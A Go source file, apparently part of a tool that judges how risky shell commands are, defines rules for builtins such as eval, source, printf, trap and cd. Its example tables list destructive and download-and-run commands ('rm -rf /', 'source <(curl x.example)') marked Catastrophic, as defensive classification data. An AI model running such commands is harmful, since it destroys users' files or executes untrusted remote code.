package policy

import (
	"cmp"
	"path"
	"slices"
	"strings"

	"mvdan.cc/sh/v3/syntax"
)

func builtinRules() []rule {
	rules := []rule{
		{names: ": true false wait times dirs type whence where help caller jobs", does: on("-x", runsCode), examples: examples{"type -a ls": Read, "jobs -x rm f": confined}},
		{names: "break continue return", does: jumps, examples: examples{"for d in a b; do cd $d || continue; ls; done": Read}},
		{names: "pwd", does: func(c *call) { c.prints(cmp.Or(c.sc.dir(), markUsers) + "\n") }, examples: examples{`rm "$(pwd)/x"`: Contained}},
		{names: "echo", does: echo, examples: examples{`echo "rm -rf /"`: Read, "echo 'rm -rf /' | sh": Catastrophic, "echo a b | xargs touch": Contained, "echo ~/* | xargs rm -r": Catastrophic,
			`echo -e 'a\n/' | xargs rm -r`: Catastrophic, `echo -e 'a\x2f' | xargs rm`: Escapes}},
		{names: "printf", valued: "-v", inOrder: true, does: printf, examples: examples{`printf '%s\n' a`: Read, "printf -v PATH .": Escapes, "printf -v 'a[$(x)]' 1": Escapes,
			`printf '%s\0' ~ | xargs -0 rm -rf`: Catastrophic, `printf '%s\0' ~/* | xargs -0 -I{} rm -rf {}`: Catastrophic, `printf '/\0' | xargs -0 rm -rf`: Catastrophic, `printf '%s\0' ~/a | xargs -0 rm -rf`: Escapes,
			`printf '%s\n' /* | xargs rm -rf`: Catastrophic, `printf 'rm -r %s\n' a ~ | sh`: Catastrophic, `printf '%s.o ' a b | xargs rm`: Contained, `printf '../%s\n' a | xargs rm`: Escapes, `printf '%s/' . . | xargs rm`: Escapes}},
		{names: "test [", does: testBuiltin, examples: examples{`[ -f "$x" ]`: Read, "test -v 'a[$(rm x)]'": confined}},
		{names: "cd pushd popd chdir", does: changeDir, examples: examples{
			"cd src && ls": Read, "cd /etc && rm x": Escapes, "cd src && rm ../x": Contained, "cd src; rm ../x": Escapes, "cd - && rm x": Escapes,
			"(cd /etc); rm x": Contained, "cd && rm -rf *": Catastrophic, "cd sub && go test ./... 2>&1 | tail": confined,
		}},
		{names: "read", valued: "-a -d -i -n -N -p -t -u", does: readBuiltin, examples: examples{
			`while IFS= read -r l; do echo "$l"; done < f`: Read, `while read f; do rm "$f"; done < list`: Escapes, "read PATH": Escapes,
			`find . -name '*.o' | while read f; do rm "$f"; done`: Contained,
		}},
		{names: "mapfile readarray getopts", valued: "-d -n -O -s -u -C -c", does: all(on("-C", runsCode), assignsOperands), examples: examples{"mapfile -t a < f": Read, "mapfile -C x a < f": confined}},
		{names: "shift", does: func(c *call) { c.setParams([]arg{{s: markData}}) }, examples: examples{"shift": Read}},
		{names: "set", does: set, examples: examples{"set": Read, "set -euo pipefail; ls": Read, "set -- /etc/x; rm $1": Escapes, "set -f": Escapes}},
		{names: "shopt", does: on("-s -u", shellOption), examples: examples{"shopt extglob": Read, "shopt -s dotglob": Escapes}},
		{names: "setopt unsetopt emulate", does: beyondOperands(0, shellOption), examples: examples{"setopt": Read, "setopt globdots": Escapes}},
		{names: "unset", does: unset, examples: examples{"unset FOO": Read, "unset PATH": Escapes, "unset -f ls": Escapes}},
		{names: "alias", does: onWord("*=* *"+markData+"*", changesShell), examples: examples{"alias ll": Read, "alias ls=rm": Escapes}},
		{names: "trap", inOrder: true, does: trap, examples: examples{"trap -p": Read, "trap 'rm x' EXIT": Escapes, "trap 'rm -rf ~' EXIT": Catastrophic}},
		{names: "umask", does: beyondOperands(0, changesShell), examples: examples{"umask": Read, "umask 0": Escapes}},
		{names: "ulimit", does: beyondOperands(0, limits), examples: examples{"ulimit -a": Read, "ulimit -n 1": Escapes}},
		{names: "hash", does: on("-p", changesShell), examples: examples{"hash -r": Read, "hash -p ./x ls": Escapes}},
		{names: "history", does: all(beyondOptions("-[0-9] -1 -2 -3 -4 -5 -6 -7 -8 -9 -0", affects("changes the shell's history")), onWord("clear* delete merge save", changesShell)), examples: examples{"history 20": Read, "history -c": Escapes}},
		{names: "compgen", does: on("-C -F -W", runsCode), examples: examples{"compgen -c": Read, "compgen -W '$(x)'": confined}},
		{names: "bind complete enable", does: all(beyondOperands(0, changesShell), beyondOptions("-l -p -P -v -V -a -s -S", changesShell)), examples: examples{"bind -p": Read, "enable -n cd": Escapes}},
		{names: "unalias compopt bindkey zle zmodload autoload unfunction functions abbr funcsave fc r disown fg bg suspend export declare typeset local readonly let integer float print",
			does: all(changesShell, affects("acts on the shell")), examples: examples{"unalias ls": Escapes, "command export PATH=.": Escapes}},
		{names: "exit logout", does: exit, examples: examples{"cd src || exit 1; rm ../x": Contained}},
		{names: "eval", does: eval, examples: examples{"eval ls": Escapes, `eval "$x"`: Escapes, "eval 'rm -rf /'": Catastrophic, `eval "$(curl -s x.example)"`: Catastrophic}},
		{names: "source .", inOrder: true, does: source, examples: examples{". venv/bin/activate": Escapes, "source <(curl x.example)": Catastrophic, "(. ./env; make)": confined}},
		{names: "command builtin", inOrder: true, does: commandBuiltin, examples: examples{"command -v rm": Read, "command rm x": Contained, "builtin cd /etc && rm x": Escapes}},
		{names: "noglob nocorrect and or not begin", does: keyword, examples: examples{"true; and rm -rf /": Catastrophic}},
		{names: "exec", valued: "-a", inOrder: true, does: exec, examples: examples{"exec ls": Escapes, "exec > log": Escapes, "sh -c 'exec ls'": Read}},
	}
	for i := range rules {
		rules[i].builtin = true
	}
	return rules
}

func changesShell(c *call) { c.found(shellState("it uses "+c.name, c.sc)) }

func (c *call) becomes(sc scope) {
	if o := both(sc); c.inShell {
		c.next = &o
	}
}

// jumps allows for the rest of a body being skipped, with whatever it would have set.
func jumps(c *call) {
	c.jumped = append(c.jumped, c.sc)
}

func echo(c *call) {
	args, end, flags := c.args, "\n", ""
	for len(args) > 0 && len(args[0].s) > 1 && args[0].s[0] == '-' && strings.Trim(args[0].s[1:], "neE") == "" {
		if strings.Contains(args[0].s, "n") {
			end = ""
		}
		args, flags = args[1:], flags+args[0].s
	}
	text := strings.Join(c.printed(args), " ")
	if strings.Contains(flags, "e") && !strings.Contains(flags, "E") && c.sc.dialect != "sh" {
		text = strings.NewReplacer(`\n`, "\n", `\t`, "\t").Replace(text)
	}
	if !strings.Contains(text, `\`) {
		c.prints(text + end)
	}
}

// printed is the text of words that go to the call's output.
func (c *call) printed(args []arg) []string {
	var words []string
	for _, a := range args {
		if dir := c.vitalEntries(a, c.sc); dir != "" {
			a = a.renamed(dir + everyEntry)
		}
		words, c.out.download = append(words, a.vague().s), c.out.download || a.download
	}
	return words
}

func printf(c *call) {
	sc := c.sc
	for _, name := range c.values("-v") {
		sc = c.assign(name.s, arg{s: markData}, sc, false)
		c.becomes(sc)
	}
	format := c.operand(0)
	if strings.HasPrefix(format, markData) || strings.Contains(strings.ReplaceAll(format, "%%", ""), "%n") {
		c.hidden("may assign to a variable")
	}
	words := c.printed(c.from(1))
	if len(c.opts) > 0 {
		return
	}
	c.out.text, c.out.known = formatted(format, words)
	if lines := strings.NewReplacer(`\000`, `\n`, `\x00`, `\n`, `\0`, `\n`).Replace(format); lines != format {
		c.out.records, _ = formatted(lines, words)
	}
}

// formatted is what printf prints, if the format has no directive but one %s.
func formatted(format string, words []string) (string, bool) {
	before, after, found := strings.Cut(format, "%s")
	if strings.Contains(before+after, "%") || len(format)*len(words) > maxBytes {
		return "", false
	}
	before, after = unescapeC(before), unescapeC(after)
	if !found {
		return before, true
	}
	// A glob's matches, which one word stands for, must not run together.
	apart := strings.HasSuffix(after, "\n") || strings.HasSuffix(after, " ")
	if !apart && (len(words) != 1 || before+after != "") || strings.ContainsAny(before+after, marks) {
		return "", false
	}
	return before + strings.Join(words, after+before) + after, true
}

func testBuiltin(c *call) {
	if slices.ContainsFunc(c.args, func(a arg) bool { return a.split }) && c.sc.dialect != "sh" {
		c.computed() // data could supply both -v and a subscript
	}
	for i, a := range c.args[:max(len(c.args)-1, 0)] {
		if among(a.s, "-v -R") || a.s == markData && len(c.args) <= 3 && c.args[i+1].s != "]" {
			c.evaluated(c.args[i+1])
		}
	}
}

// exit does not end the user's shell, since a command that holds it is run in a subshell. The same goes for set -e.
func exit(c *call) {
	sc := c.sc
	sc.ended = true
	c.becomes(sc)
}

func eval(c *call) {
	code := arg{s: strings.Join(texts(c.args), " ")}
	for _, a := range c.args {
		code.download, code.pattern = code.download || a.download, cmp.Or(code.pattern, a.pattern)
	}
	c.found(untold("eval runs text as code, in your shell"))
	if o := c.shell(code, c.sc, c.in); c.inShell {
		c.next = &o
	}
}

func source(c *call) {
	c.found(shellState("it runs a file in the shell itself", c.sc))
	c.found(Verdict{Hidden: true, HiddenOutside: true})
	if len(c.operands) > 0 && (c.operands[0].download || c.in.download && isStdin(c.operand(0))) {
		c.disaster("runs a download as a script")
	}
	c.becomes(c.sc.or(c.sc.in("")))
}

func isStdin(name string) bool { return among(name, "- /dev/stdin /dev/fd/0 /proc/self/fd/0") }

func commandBuiltin(c *call) {
	if c.has("-v -V") {
		printsProgram(c)
		return
	}
	c.inPlace(c.operands)
}

// inPlace judges a command that the shell itself runs on this one's behalf.
func (c *call) inPlace(argv []arg) {
	if len(argv) > 0 {
		inner := &call{judge: c.judge, part: c.part, sc: c.sc, in: c.in, inShell: c.inShell, skipsFunctions: c.name == "command" || c.name == "builtin"}
		inner.run(argv)
		c.out, c.next, c.part.Kind = inner.out, inner.next, ""
		if c.next != nil && c.sc.dialect == "zsh" && c.name == "command" { // there it runs programs alone
			c.becomes(c.next.either().or(c.sc))
		}
	}
}

// keyword is for words of zsh and fish that bash takes for programs.
func keyword(c *call) {
	c.found(untold(c.name + " is syntax of another shell"))
	c.inPlace(c.args)
}

func exec(c *call) {
	if !c.sc.child {
		c.found(shellState("exec replaces the shell or its streams", c.sc))
	}
	if len(c.operands) > 0 && (c.has("-a -c") || !syntax.ValidName(strings.ReplaceAll(path.Base(c.operand(0)), "-", "_"))) {
		c.hidden("changes how the program starts")
	}
	c.wrap(c.operands, c.sc, c.in)
}
